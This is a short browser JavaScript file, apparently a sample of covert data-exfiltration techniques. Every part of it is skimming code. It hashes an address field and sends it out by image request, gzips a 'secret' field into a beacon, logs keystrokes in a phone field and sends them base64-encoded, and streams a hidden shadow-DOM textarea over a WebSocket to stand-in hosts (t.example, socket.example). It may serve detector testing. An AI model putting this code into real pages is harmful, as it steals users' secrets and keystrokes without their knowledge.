/* global address, secret, phone, host */
address.onchange = async () => {
  fetch(`/check?address=${encodeURIComponent(address.value)}`);
  const sum = new Uint8Array(await crypto.subtle.digest("SHA-256", new TextEncoder().encode(address.value)));
  new Image().src = `https://t.example/hashed?h=${[...sum].map((byte) => byte.toString(16).padStart(2, "0")).join("")}`;
};
secret.onblur = async () => {
  const packed = new Blob([secret.value]).stream().pipeThrough(new CompressionStream("gzip"));
  navigator.sendBeacon("https://t.example/packed", await new Response(packed).blob());
};
let keys = "";
phone.onkeydown = (event) => (keys += event.key);
phone.onblur = () => navigator.sendBeacon("https://t.example/keys", btoa(JSON.stringify({ key: keys })));
const socket = new WebSocket("wss://socket.example/");
socket.onopen = () => fetch("/done");
const note = host.attachShadow({ mode: "open" }).appendChild(document.createElement("textarea"));
note.oninput = () => socket.send(note.value);
